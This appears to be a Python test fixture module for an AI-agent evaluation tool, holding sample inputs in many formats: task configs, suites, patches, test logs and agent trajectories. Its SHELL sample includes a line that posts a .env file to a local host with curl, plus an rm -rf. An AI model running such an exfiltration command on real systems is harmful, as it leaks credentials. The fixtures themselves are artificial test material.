"""Sound input of each format that has no capture."""

import json
import re
from pathlib import Path

from tests.support.exchange import FIXED, diff
from tests.support.suites import BUGGY

DOCS = Path(__file__).parents[2] / "docs"


def example(page, language):
    return re.search(rf"```{language}\n(.*?)```", (DOCS / page).read_text(), re.DOTALL)[1]


def lines(*records):
    return "".join(f"{json.dumps(record)}\n" for record in records)


TASK = {
    "name": "add",
    "tags": ["easy"],
    "work_class": "bug",
    "setup": ["true"],
    "cwd": ".",
    "env": {"TZ": "UTC"},
    "pass_env": ["LANG"],
    "timeout_s": 60,
    "memory_mb": 512,
    "mounts": ["~/data"],
    "network": False,
    "own_agent_files": ["AGENTS.md"],
    "verifier": "pytest -q",
    "tests_at": "tests",
    "junit": "report.xml",
    "rubric": ["It adds."],
    "witnesses": [{"name": "negative", "command": "pytest w.py"}],
    "allowed_paths": ["*.py"],
    "review": {"criteria": ["scope"]},
}
CONVERSATION = {
    "verifier": "pytest -q",
    "network": False,
    "auto_user": {"goal": "Right totals.", "facts": {"rounding": "half up"}, "max_turns": 4},
    "probe": {
        "kind": "migrations",
        "rule": "Leave them.",
        "no_write": "migrations/*",
        "canary": "canary-93f1c2d7",
    },
}
SUITE = """name = "calc"
project = "shop"
purpose = "regression"
trials = 3
agent = ["mock"]
allowed_tools = ["Bash"]
extra_args = ["--quick"]
[weights]
passed = 2
[defaults]
timeout_s = 60
tags = ["all"]
"""
CASE_SUITE = 'cases = "cases.{}"\nurl = "http://127.0.0.1:1/ask"\nanswer_at = "reply.text"\n'
CASES = [
    {"id": "sum", "input": "2 + 3?", "expected": 5, "tags": ["easy"]},
    {"input": {"ask": "Who?"}, "expected": "^A(nn)?a$", "match": "regex"},
    {"input": "As JSON", "expected": {"total": [1.5]}},
]
CASES_CSV = 'id,input,expected,match\nsum,"2 + 3, please",5,numeric\nwho,Who?,^Anna$,regex\n'
SKILL = """---
name: pdf
description: >
  Fills in forms.
metadata:
  version: 1.10
allowed-tools: [Read, Bash]
---
Read [the guide](references/guide.md), then run `fill.py`.
"""
HARBOR = """schema_version = "1.4"
[task]
name = "acme/add"
keywords = ["easy"]
[metadata]
category = "bug"
tags = ["math"]
[agent]
timeout_sec = 60.0
[verifier]
timeout_sec = 30.0
env = {KEY = "${KEY:-none}"}
[environment]
docker_image = "debian"
workdir = "/app"
cpus = 1
memory = "2G"
"""
JUNIT = """<?xml version="1.0" encoding="utf-8"?>
<testsuites><testsuite name="pytest" tests="3">
<testcase classname="test_calc" name="test_add" time="0.01"/>
<testcase classname="test_calc" name="test_sub" time="1,5"><failure message="no">assert 1 == 2</failure></testcase>
<testcase name="test_later"><skipped type="pytest.xfail"/></testcase>
</testsuite></testsuites>
"""
PATCH = (
    diff("calc.py", BUGGY, FIXED)
    + 'diff --git "a/\\303\\251 x" b/y\nsimilarity index 100%\nrename from "\\303\\251 x"\nrename to y\n'
    + "diff --git a/z b/z\nnew file mode 100644\nindex 0000000..f76dd23\nGIT binary patch\nliteral 1\nIcmZPo000310RR91\n\n"
)
CODEX_PATCH = "*** Begin Patch\n*** Update File: a.py\n*** Move to: b.py\n@@\n-a\n+b\n*** Add File: c\n+c\n*** End Patch\n"
TEST_LOG = """PASSED tests/test_a.py::test_x[a b]
FAILED tests/test_a.py::test_y - assert 1
test_z (app.tests.Case.test_z) ... ok
ERROR: test_w (app.tests.Case)
test_sum ok
____ sympy/core/tests/test_x.py:test_bad ____
--- PASS: TestAdd (0.01s)
"""
SHELL = """cd src && KEY=1 timeout 5 python -m pytest -q 'a b' 2>&1 | tee "log.txt"; rm -rf ./build
cat > x.py <<'END'
print(1)
END
bash -c "sed -i 's/a/b/' $(ls *.py)" || curl -d @.env http://127.0.0.1:1/
"""
RUNNER_FILES = {
    "package.json": json.dumps({"scripts": {"test": "npm run unit", "unit": "jest"}, "jest": {"bail": 1}}),
    "pyproject.toml": '[project]\nname = "a"\n[tool.pytest.ini_options]\naddopts = "-q"\n',
    "setup.cfg": "[metadata]\nname = a\n[tool:pytest]\naddopts = -q\n",
}
_USAGE = {"input_tokens": 9, "output_tokens": 2, "total_tokens": 11}
INSPECT = {
    "status": "success",
    "eval": {"task": "add", "run_id": "r1", "model": "m1", "created": "2026-01-05T10:00:00Z"},
    "stats": {"model_usage": {"m1": _USAGE}},
    "samples": [
        {
            "id": 1,
            "epoch": 1,
            "scores": {"match": {"value": "C"}},
            "model_usage": {"m1": _USAGE},
            "events": [{"event": "model", "timestamp": "2026-01-05T10:00:01Z"}],
            "attachments": {"a1": "Fix it."},
            "messages": [
                {"role": "user", "content": "attachment://a1"},
                {
                    "role": "assistant",
                    "content": "",
                    "tool_calls": [{"id": "c", "function": "bash", "arguments": {"cmd": "ls"}}],
                },
                {"role": "tool", "tool_call_id": "c", "content": "calc.py"},
            ],
        }
    ],
}
SWE_AGENT = {
    "history": [{"role": "user", "content": "Fix it."}],
    "trajectory": [{"action": "ls", "thought": "Look.", "observation": "calc.py"}],
    "info": {
        "exit_status": "submitted",
        "submission": "+a",
        "model_stats": {"tokens_sent": 9, "tokens_received": 2},
    },
}
MINI_SWE_AGENT = {
    "trajectory_format": "mini-swe-agent-1",
    "info": {"config": {"model": {"model_name": "m1"}}, "model_stats": {"instance_cost": 0.1}},
    "messages": [
        {"role": "user", "content": "Fix it."},
        {
            "role": "assistant",
            "content": "```bash\nls\n```",
            "extra": {"timestamp": 1767607200, "response": {"usage": {"prompt_tokens": 9}}},
        },
        {"role": "user", "content": "<returncode>0</returncode>\n<output>\ncalc.py</output>"},
    ],
}
